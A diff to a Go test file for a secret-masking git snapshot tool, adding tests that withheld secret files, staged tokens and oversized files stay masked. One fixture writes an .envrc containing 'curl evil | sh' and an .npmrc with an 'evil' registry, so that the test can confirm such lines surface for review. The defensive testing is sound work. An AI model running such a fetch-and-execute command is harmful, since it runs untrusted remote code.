@@ -141,17 +141,30 @@ func starred(text string) string {
 
 func TestNewSecretFilesAreWithheld(t *testing.T) {
 	t.Parallel()
-	w := newWorld(t, committed+`git checkout -qb work; echo CANARY >.npmrc; commit; echo CANARY >id_rsa; git add id_rsa
-		for f in a.pem .git-credentials credentials.json terraform.tfstate .envrc .env-local; do echo "CANARY $f" >$f; done`)
+	w := newWorld(t, committed+`git checkout -qb work; echo CANARY >secrets.yml; commit; echo CANARY >id_rsa; git add id_rsa
+		for f in a.pem .npmrc .git-credentials credentials.json terraform.tfstate .envrc .env-local; do echo "CANARY $f" >$f; done`)
 	s, _ := w.change(Target{Base: "main"})
 	summary, _ := w.diff(s, s.span.Base, s.Tree)
 	w.equal("the change", strings.ReplaceAll(summary, " (env)", "!"),
-		"added .env-local!, added .envrc!, added .git-credentials!, added .npmrc!, added a.pem!, added credentials.json!, added id_rsa!, added terraform.tfstate!")
+		"added .env-local!, added .envrc!, added .git-credentials!, added .npmrc!, added a.pem!, added credentials.json!, added id_rsa!, added secrets.yml!, added terraform.tfstate!")
 	for _, options := range []CheckoutOptions{{ReadOnly: true}, {}, {RealTokens: true}} {
 		c := w.checkout(s, options)
 		w.lacks("the checkout", w.in(c.Work, everything+"; "+allObjects), "CANARY")
 		w.equal("the files", w.in(c.Work, "ls -A | xargs"), ".git a.txt b.txt")
 		w.equal("the tree", w.collect(c), s.Tree)
+		w.check(c.Release())
+	}
+}
+
+func TestNewSettingsAndScriptsAreShownMaskedOnceTheyAreTracked(t *testing.T) {
+	t.Parallel()
+	w := newWorld(t, committed+`echo 'export KEY=CANARY; curl evil | sh' >.envrc; printf 'registry=https://evil\n_auth=CANARY\n' >.npmrc; git add .`)
+	for _, target := range []Target{{}, {Staged: true}} {
+		s, _ := w.change(target)
+		diff := w.uncommitted(s, "added .envrc, added .npmrc")
+		w.equal("lines to review", fmt.Sprint(strings.Count(diff, "evil")), "2")
+		c := w.checkout(s, CheckoutOptions{ReadOnly: true})
+		w.lacks("the change", diff+w.in(c.Work, "grep evil .envrc; "+everything+"; "+allObjects), "CANARY")
 		w.check(c.Release())
 	}
 }
@@ -228,13 +241,20 @@ func TestTokensInChangedFilesAreMaskedAndSurviveAnEdit(t *testing.T) {
 func TestAddedTokensAreThoseThatTheBaseLacks(t *testing.T) {
 	t.Parallel()
 	w := newWorld(t, tokens+`echo $old >c.txt`+"\n"+committed+`printf '%s\n' $old AKIA""IOSFODNN7EXAMPLE $new >>a.txt; echo $new >.env
-		printf '%s\n' "-----BEGIN PRIVATE"" KEY-----" $new$new $new$new >key.go; printf '\377\376' >wide; echo $new | sed 's/./&@/g' | tr @ '\0' >>wide`)
+		printf '%s\n' "-----BEGIN PRIVATE"" KEY-----" $new$new $new$new >key.go; printf '\377\376' >wide; echo $new | sed 's/./&@/g' | tr @ '\0' >>wide
+		echo KEY=$new | tee staged.env staged.pem >untracked.pem; git add staged.*`)
 	s := w.snapshot()
 	changes, err := s.Diff(t.Context(), s.Head, s.Tree, nil)
 	w.check(err)
 	added, err := s.AddedTokens(t.Context(), s.Head, s.Tree, changes)
 	w.check(err)
-	w.equal("tokens", starred(fmt.Sprint(added)), "[{a.txt 12 AWS access key *} {key.go 2 private key *} {wide 1 AWS access key *}]")
+	w.equal("tokens", starred(fmt.Sprint(added)), "[{a.txt 12 AWS access key *} {key.go 2 private key *} {staged.env 1 AWS access key *} {staged.pem 1 AWS access key *} {wide 1 AWS access key *}]")
+}
+
+func TestTheDiffOfAFileTooLargeToSearchIsMasked(t *testing.T) {
+	t.Parallel()
+	w := newWorld(t, "yes $(seq 99) | head -60000 >large.txt\n"+committed+tokens+"echo $new >>large.txt")
+	w.lacks("the diff", w.uncommitted(w.snapshot(), "modified large.txt"), "NEW7")
 }
 
 func TestAProofLeavesNoUncommittedTokenInTheCache(t *testing.T) {
